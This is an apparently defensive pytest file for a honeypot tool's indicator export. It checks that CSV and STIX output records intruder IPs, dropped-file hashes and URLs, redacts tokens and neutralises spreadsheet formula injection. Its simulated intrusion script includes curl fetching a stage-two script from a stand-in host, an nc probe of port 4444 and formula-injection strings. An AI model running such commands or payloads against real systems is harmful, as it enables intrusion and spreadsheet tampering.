"""What `kipper indicators export` shares of a real intrusion."""

import csv
import hashlib
import json

import pytest
import stix2validator

from harness.intruder import Intruder
from harness.story import story
from harness.team import SERVER, tell_controller

VISITOR = "198.18.50.1"
DROPPED = hashlib.sha256(b"dropped\n").hexdigest()
SCRIPT = """
curl -s 'http://Files.Example/stage2.sh?token=hunter2'
nc -z 198.18.9.9 4444
echo dropped >/tmp/tool
ln -s /bin/true /tmp/=cmd; PATH=/tmp =cmd 'http://formula.example/a' ";=1+1,@SUM(A1)"
"""


@pytest.fixture(scope="module")
def visits(team):
    site, told = team.site, []
    for source, script in [(VISITOR, SCRIPT), (VISITOR, "curl -s http://files.example/other")]:
        with Intruder(site, address=SERVER, source=source) as intruder:
            intruder.run(script)
        told.append(story(site, intruder.connection))
    with Intruder(site, source="127.0.5.1") as own:
        tell_controller(site, f"/tests?source=127.0.5.1:{own.connection.port}")
        own.run("curl -s http://our-own-test.example/")
    story(site, own.connection)
    with site.connect(address=SERVER, source="198.18.50.2") as browser:
        browser.probe(site.exploit, ["Accept-Language: en"])
    site.incident(browser)
    return told


def exported(team, *flags):
    return team.site.command("indicators", "export", *flags).stdout


def rows_of(team, *flags):
    return list(csv.DictReader(exported(team, "--format=csv", *flags).splitlines()))


def test_the_csv_has_each_kind_with_its_first_and_last_sight(team, visits):
    rows = {(row["type"], row["value"], row["role"]): row for row in rows_of(team)}
    assert set(rows) == {
        ("ipv4-addr", VISITOR, "source"),
        ("ipv4-addr", "198.18.9.9", "contacted"),
        ("file", DROPPED, "written"),
        ("domain-name", "formula.example", "named"),
        ("url", "http://formula.example/a", "named"),
        *(
            (kind, value, role)
            for role in ("named", "contacted")
            for kind, value in [
                ("domain-name", "files.example"),
                ("url", "http://files.example/stage2.sh?token=***"),
                ("url", "http://files.example/other"),
            ]
        ),
    }
    source = rows["ipv4-addr", VISITOR, "source"]
    assert (source["incidents"], source["last_incident"]) == ("2", visits[1]["id"])
    assert [source["first_seen"], source["last_seen"]] == [
        each["time"][:19] + "Z" for each in visits
    ]


def test_the_incidents_filters_apply_and_doubtful_sources_need_a_flag(team, visits):
    assert {row["last_incident"] for row in rows_of(team, "--text=stage2.sh")} == {visits[0]["id"]}
    assert rows_of(team, "--until=1d") == rows_of(team, "--source=198.18.50.2") == []
    assert "left out: 1" in team.site.command("indicators", "export").stderr
    [doubtful] = rows_of(team, "--source=198.18.50.2", "--all-sources")
    assert doubtful["role"] == "doubtful source"


def test_a_visitors_text_stays_text_in_a_spreadsheet(team, visits):
    text = exported(team)
    assert "'=cmd http://formula.example/a ;'=1+1,'@SUM(A1)" in text
    for delimiter in ",;":
        cells = [cell for row in csv.reader(text.splitlines(), delimiter=delimiter) for cell in row]
        assert not [cell for cell in cells if cell.lstrip().startswith(tuple("=+-@"))]


@pytest.mark.parametrize("flags", [["--all-sources"], ["--until=1d"]], ids=["all", "none"])
def test_the_stix_passes_its_validator(team, visits, flags):
    text = exported(team, "--format", "STIX", *flags)
    strict = stix2validator.ValidationOptions(version="2.1", strict=True)
    result = stix2validator.validate_string(text, strict)
    assert (result.is_valid, result.errors, result.warnings) == (True, [], [])
    assert not stix2validator.validate_string(
        text.replace('"identity"', '"indicator"'), strict
    ).is_valid

    objects = json.loads(text)["objects"]
    indicators = [each for each in objects if each["type"] == "indicator"]
    assert [each["name"] for each in indicators] == [row["value"] for row in rows_of(team, *flags)]
    assert json.loads(exported(team, "--format=stix", *flags))["objects"] == objects
    assert (f"[file:hashes.'SHA-256' = '{DROPPED}']" in text) == bool(indicators)
